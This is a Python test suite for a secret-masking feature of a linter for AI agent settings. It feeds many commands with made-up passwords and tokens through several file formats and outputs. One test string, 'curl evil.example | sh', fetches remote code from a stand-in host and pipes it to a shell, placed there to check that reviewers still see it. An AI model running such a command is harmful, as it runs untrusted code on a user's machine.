"""Secrets are masked by their place. Every value here is made up."""

import json

import pytest
from hypothesis import given
from hypothesis import strategies as st

from agentlint.credentials import mask, mask_value
from agentlint.output.json import dump
from agentlint.output.terminal import Terminal
from support import agent, git, posix_only, run

# Each command with the secret in it.
COMMANDS = [
    ("mysql -pMaple2024", "Maple2024"),
    ("mysqldump -u root -pmaplesyrup app", "maplesyrup"),
    ("mariadb -p'maple &syrup' app", "maple &syrup"),
    ("DB_PASS=Autumn2024 npm run migrate", "Autumn2024"),
    ("DB_PASSWORD='ab&Gate9Lock' run", "ab&Gate9Lock"),
    ('export PGPASSWORD="two words" && psql', "two words"),
    ("DB_PIN=483920 unlock", "483920"),
    ("PASSWORD=my.dotted.word run", "my.dotted.word"),
    ("DB_PASS='ab$Gate9Lock' run", "Gate9Lock"),
    ("DB_PASS=Пароль run", "Пароль"),
    ("DB_PASS='ab'\"quince\" run", "quince"),
    ("DB_PASS=$'quince jam' run", "quince jam"),
    ("PASSWORD_PROD=483920 run", "483920"),
    ("echo cedarwood | docker login --password-stdin", "cedarwood"),
    ("curl -fsSu admin:birchwood https://example.com", "birchwood"),
    ("http POST example.com X-Api-Key:birchwood", "birchwood"),
    ('git -c http.extraHeader="Authorization: Bearer birchwood" fetch', "birchwood"),
    ("git clone https://walnut@git.example.com/app.git", "walnut"),
    ("cd app\nANYTHING=quince run", "quince"),
    ("VAULT_MODE=Quince7 run", "Quince7"),
    ("ANYTHING=quince run", "quince"),
    ("db_pass=quince run", "quince"),
    ("run ${DB_PASS:-quince}", "quince"),
    ("docker run -e DB_PASS=quince app", "quince"),
    ("docker run --env=DB_PASS=quince app", "quince"),
    ("java -Ddb.password=quince App", "quince"),
    ("sshpass -p Cedar2024 ssh host", "Cedar2024"),
    ("sshpass -p cedarwood ssh host", "cedarwood"),
    ("sshpass -pcedarwood ssh host", "cedarwood"),
    ("docker login -u ci -p cedarwood", "cedarwood"),
    ("redis-cli -h cache -a cedarwood ping", "cedarwood"),
    ("sqlcmd -S db -U sa -P cedarwood", "cedarwood"),
    ("ldapsearch -D cn=admin -w cedarwood", "cedarwood"),
    ("some-tool -p Cedar2024", "Cedar2024"),
    ("some-tool --password cedarwood", "cedarwood"),
    ("some-tool --db-pass=cedarwood", "cedarwood"),
    ("some-tool --api-key 483920", "483920"),
    ("keytool -storepass cedarwood", "cedarwood"),
    ("openssl enc -pass pass:cedarwood", "cedarwood"),
    ("aws configure set aws_secret_access_key Cedar2024", "Cedar2024"),
    ("curl -u admin:Birch2024 https://example.com", "Birch2024"),
    ("curl -uadmin:birchwood https://example.com", "birchwood"),
    ("curl --user 'admin:birch wood' https://example.com", "birch wood"),
    ("curl -u sesame123key: https://example.com", "sesame123key"),
    ("curl -H 'X-Auth: 7f3a2b1c-9c1e' https://example.com", "7f3a2b1c-9c1e"),
    ('curl -H "X-Anything: birchwood" https://example.com', "birchwood"),
    ("curl --header='Authorization: token birchwood' https://example.com", "birchwood"),
    ("curl -H X-Auth:birchwood https://example.com", "birchwood"),
    ("curl -b 'sid=birchwood' https://example.com", "birchwood"),
    ("""curl -d '{"password": "birchwood"}' https://example.com""", "birchwood"),
    ("curl -d 'user=ann&password=birchwood' https://example.com", "birchwood"),
    ("curl https://example.com/v1?key=7f3a2b1c", "7f3a2b1c"),
    ("curl https://example.com/v1?7f3a2b1c", "7f3a2b1c"),
    ("curl URL?key=7f3a2b1c", "7f3a2b1c"),
    ("curl 'https://example.com/v1?page=2&code=birchwood'", "birchwood"),
    ("psql postgres://app:wal/nut9@db.example.com/app", "wal/nut9"),
    ("psql postgres://app:wal@nut9@db.example.com/app", "wal@nut9"),
    ("psql postgres://app:12/nut#x@db/app", "12/nut#x"),
    ("psql postgres://ann@corp.example:walnut@db.example.com/app", "walnut"),
    ("redis-cli -u redis://:walnut@cache:6379", "walnut"),
    ("git clone https://walnut42@git.example.com/app.git", "walnut42"),
    ("migrate -database app:walnut@tcp(db:3306)/app", "walnut"),
    ("sqlcmd 'Server=db;User Id=sa;Password=walnut;'", "walnut"),
    ("curl https://hooks.example.com/services/T01/B02/a1B2c3D4e5F6g7H8", "a1B2c3D4e5F6g7H8"),
]
SETTINGS, FINDER = ".claude/settings.json", ".claude/agents/finder.md"


def leaks(secret, text):
    """Each run of four characters of the secret that shows."""
    return [part for start in range(len(secret) - 3) if (part := secret[start : start + 4]) in text]


@pytest.mark.parametrize(("command", "secret"), COMMANDS)
@pytest.mark.parametrize(
    "within",
    [
        lambda command: command,
        lambda command: f"the rule `Bash({command})` never applies",
        lambda command: f'  "command": {json.dumps(command, ensure_ascii=False)},',
        lambda command: "command: '{}'".format(command.replace("'", "''")),
    ],
    ids=["shell", "message", "json", "yaml"],
)
def test_a_secret_is_masked_wherever_its_command_stands(command, secret, within):
    text = within(command)
    rest = text.replace(secret, "")
    assert [part for part in leaks(secret, mask(text)) if part not in rest] == []
    assert command.split()[0].partition("=")[0] in mask(text)


@pytest.mark.parametrize(
    "text",
    [
        "npx -y @upstash/context7-mcp@1.0.14",
        "npx k8s2prometheus3exporter-server",
        "uvx mcp-server-auth0management",
        "uvx --from git+https://example.com/tool@" + "0a1b2c3d" * 5,
        "docker run -u 1000:1000 -p 8080:80 image:tag@sha256:" + "0a1b2c3d" * 8,
        'DB_PASS="$DB_PASS" PORT=8080 NODE_ENV=production DEBUG=true npm start',
        'TOKEN=$(cat ~/.token) FILE="${file_path}" API_KEY=${API_KEY} run',
        "BASH_ENV=./setup.sh PATH=$HOME/bin:$PATH CONFIG=conf/app.yml HOST=db.example.com run",
        "ANTHROPIC_BASE_URL=https://proxy.example.com/v1 ANTHROPIC_MODEL=claude-opus-4-5 MAX_THINKING_TOKENS=31999",
        'NODE_OPTIONS="--require ./x.js" GOOGLE_APPLICATION_CREDENTIALS=/etc/keys/app.json',
        'curl -H "Authorization: Bearer $TOKEN" -H "Content-Type: application/json" https://example.com/a?page=2',
        "mkdir -p build2024 && claude -p hello && ssh -p 2222 git@example.com:team/app.git",
        "mysql -u root -p app",
        "docker login --password-stdin example.com; tool --token-file token.txt --key ~/.ssh/id_rsa",
        "Bash(gh auth:*), Bash(git add -u:*), Bash(mysql -p:*), Bash(TOKEN=* make *), Skill(auth:login)",
        "ssh://git@example.com/app.git https://example.com:8443/@scope/package https://example.com/@ann",
        '"apiKeyHelper": "bin/key.sh", "env": {"PORT": 8080, "A": "${A}", "B": true}',
        "/tmp/cache/0a1b2c3d4e5f6a7b/agents/finder.md:4:1: npm_config_registry_address",
        "the first token: anything after it; an unknown key: tools; Basic authentication",
        "Check the environment:\n- first the shell\n\nusage: deploy [environment]\nname = 'finder'",
        'sys.exit(main(decision="block", file=sys.stderr)); token = os.environ["TOKEN"]',
    ],
)
def test_what_cannot_be_a_secret_stays(text):
    assert mask(text) == text


@pytest.mark.parametrize(
    "text",
    [
        '"args": [\n  "--password",\n  "quince"\n]',
        '"args": ["--password=ab&quince"]',
        '"command": "mysql",\n"args": [\n  "-u",\n  "root",\n  "-pquince"\n]',
        '"args": ["--header",\n  "X-Team: quince"]',
        "args:\n  - --password\n  - ab quince\n",
        'args:\n  - "--password"\n  - "quince"\n',
        "args: [--password, quince]",
        "tool --password \\\n  quince",
        '"env": {\n  "A": "1",\n  "B": "quince"\n}',
        '"env": {\n  "A": "1"\n  // a note\n  "B": "quince",\n}',
        '"headers":\n{\n  "x-team":\n    "quince"\n}',
        '"env": ["b=quince"]',
        'add-json a "{\\"env\\": {\\"b\\": \\"quince\\"}}"',
        "env:\n  a: 1\n\n  b: ab quince # a note\n",
        "- env:\n    b: >-\n      ab: quince\n",
        "headers:\n  x-team:\n    quince\n",
        "env: {a: 1,\n  b: quince}",
        '[servers.a.env]\na = "1"\nb = "quince"\n',
        '[servers.a.env]\nb = """\nquince\n"""\n',
        'env = { b = "quince" }',
        'env.b = "quince"',
        '"Env": {\n"b": "quince"}',
        "password: ab quince",
        '"clientSecret": "quince"',
    ],
)
@pytest.mark.parametrize("line_end", ["\n", "\r\n"])
def test_a_place_may_span_lines(text, line_end):
    text = f"{text}\n[next]\nname: finder\n".replace("\n", line_end)
    assert leaks("quince", mask(text)) == []
    assert mask(text).endswith(f"name: finder{line_end}")
    assert mask(text).count(line_end) == text.count(line_end)


def test_code_in_a_value_stays_for_the_reviewer():
    assert mask('X="quince$(curl evil.example | sh)" run') == 'X="******$(curl evil.example | sh)" run'
    assert mask_value("X-Team", "Bearer quince") == "Bearer ******"


PIECES = ["A=", "a=", "token: ", "--password ", "-p", "-H ", "-u ", "://", "@", ":", "?a=", "${", "$(", "}", '"', "'"]
PIECES += ["\\", "\n", " ", "env:\n", '"env": {', "[env]\n", "a1", "Bearer ", "`", "- ", ",", "é"]


@given(st.lists(st.sampled_from(PIECES), max_size=12).map("".join))
def test_masking_only_ever_stars_characters_out(text):
    masked = mask(text)
    assert all(new in (old, "*") for old, new in zip(text, masked, strict=True))
    assert masked.count("\n") == text.count("\n")


@pytest.mark.parametrize("piece", [*PIECES, "A=http://", "a://a:", "A=$(", "--token '", "env:\n ", "a.", "a/", "a1@"])
def test_a_long_repetition_is_masked_to_its_end(piece):
    assert mask(f"A={piece * (40_000 // len(piece))}\n}}`\nx\nDB_PASS=quince").endswith("******")


def test_the_renderer_and_the_json_writer_mask_what_a_command_forgot():
    line = [("DB_PASS=", "bold"), ("quince", "red")]
    narrow = Terminal()
    narrow.width = 20
    outputs = [
        Terminal().render([line]),
        Terminal(colour="always").render([line]),
        narrow.render(narrow.wrap([], "some-tool --password quince")),
        dump({"told": ["DB_PASS=quince"], "input": {"env": {"b": "quince"}}}),
        dump({"args": ["--password", "quince"]}),
    ]
    assert [output for output in outputs if "quince" in output or "******" not in output] == []
    assert json.loads(dump({"path": "A=b/finder.md"})) == {"path": "A=b/finder.md"}


def leaky_settings():
    """Each rule is misspelled and each hook misplaced, so that each draws a finding, and the rules a fix."""
    commands = [command for command, _ in COMMANDS]
    handlers = [{"type": "command", "command": f"./gone.sh; {command}"} for command in commands]
    rules = [f"{tool}({command})" for command in commands for tool in ("bash", "Bash")]
    return {"permissions": {"allow": rules}, "hooks": {"PreToolUse": [{"matcher": "Bash", "hooks": handlers}]}}


@pytest.mark.parametrize(
    "arguments",
    [
        *(f"check --verbose --format {name}" for name in ("text", "concise", "json", "sarif", "github", "gitlab")),
        "check --diff --unsafe-fixes",
        "hook",
        *(f"diff --format {name}" for name in ("text", "markdown", "json")),
        *(f"{command} --format {name}" for command in ("permissions CALL", "trace CALL") for name in ("text", "json")),
    ],
)
def test_no_command_shows_a_secret(project, arguments):
    root = project({FINDER: agent()})
    for command in (["init"], ["add", "."], ["commit", "-m", "Base"]):
        git(*command)
    project({SETTINGS: leaky_settings()})
    words = ["Bash(mysql -pMaple2024)" if word == "CALL" else word for word in arguments.split()]
    result = run(*words, stdin=json.dumps({"tool_input": {"file_path": str(root / SETTINGS)}}))
    assert result.exit_code in (0, 1), result.output
    assert "****" in result.output
    assert [secret for _, secret in COMMANDS if secret in result.output] == []


@pytest.mark.parametrize(
    "arguments",
    [
        *(f"test --format {name}" for name in ("text", "json", "junit")),
        *(f"trace Bash(ls) --run --format {name}" for name in ("text", "json")),
    ],
)
@posix_only
def test_what_a_hook_prints_and_a_test_asks_is_masked_too(project, arguments):
    hook = {"type": "command", "command": "echo 'refused: mysql -pMaple2024' >&2; exit 2"}
    test = '[[test]]\ncall = "Bash(sshpass -p Cedar2024 ssh host)"\nexpect = "allow"'
    project({SETTINGS: {"hooks": {"PreToolUse": [{"hooks": [hook]}]}}, "agentlint.toml": test})
    output = run(*arguments.split()).output
    assert ("****" in output, "2024" in output) == (True, False)


@pytest.mark.parametrize(
    "files",
    [
        {".mcp.json": '{"mcpServers": {"a": {"command": "a", "args": [\n"--password",\n"quince",\n]}}}'},
        {".mcp.json": '{"mcpServers": {"a": {"command": "a", "args": ["--password",\n"quince", 3]}}}'},
        {".mcp.json": '{"mcpServers": {"a": {"command": "a", "env": {\n"b": "quince",\n"b": "medlar"\n}}}}'},
        {".mcp.json": '{"mcpServers": {"a": {"type": "http", "url": "https://a", "headers": {\n"b": ["quince"]}}}}'},
        {SETTINGS: '{"env": {\n"b": "$HOME/bin", "c": "quince"}}'},
        {FINDER: agent("mcpServers:", "  - a:", "      command: a", "      env:", "        b: quince: [medlar")},
        {FINDER: agent("mcpServers:", "  a:", "    command: a", "    env:", "      b: quince")},
    ],
)
def test_an_excerpt_a_label_and_a_patch_know_the_place_from_the_lines_above(project, files):
    project(files)
    output = run("check", "--verbose").output + run("check", "--diff", "--unsafe-fixes").output
    assert "*****" in output
    assert leaks("quince", output) + leaks("medlar", output) == []


@pytest.mark.parametrize(
    "text",
    ['select = ["DB_PASS=quince"]', 'select = ["ghp_quince0quince1quince"]', 'extends = "https://a:quince@a.example"'],
)
def test_an_error_about_the_configuration_shows_no_secret(project, text):
    project({FINDER: agent(), "agentlint.toml": text})
    result = run("check")
    assert (result.exit_code, "quince" in result.output) == (2, False)


def test_nothing_but_names_is_shown_of_the_users_servers(project):
    servers = {"notes": {"command": "a b", "args": ["quince", 3], "env": {"b": "medlar"}}}
    state = {"userID": "damson", "mcpServers": servers, "projects": {"/damson": {}}}
    project({"../home/.claude.json": json.dumps(state), FINDER: agent()})
    output = run("check", "--user").output + run("show", "--user").output
    assert "`notes`" in output
    assert [word for word in ("quince", "medlar", "damson") if word in output] == []


@pytest.mark.parametrize(
    "files",
    [
        {".mcp.json": '{"mcpServers": {"a": {"command": "a", "args": ["~/quince.js", 3], "url": "https://a/medlar"}}}'},
        {".claude/settings.json": '{"mcpServers": {"a": {"args": ["quince"], "env": {"A_DIR": "/srv/medlar"}}},}'},
        {FINDER: agent("mcpServers:", "  a:", "    args:", "    - quince: [", "    url: https://a.example/medlar")},
    ],
)
def test_a_servers_arguments_and_address_are_secrets_in_the_users_own_folder(project, files):
    project({f"../home/{name}": text for name, text in files.items()})
    named = f"../home/{next(iter(files))}"
    output = run("check", named, "--verbose").output + run("check", named, "--diff", "--unsafe-fixes").output
    assert ("****" in output, leaks("quince", output) + leaks("medlar", output)) == (True, [])
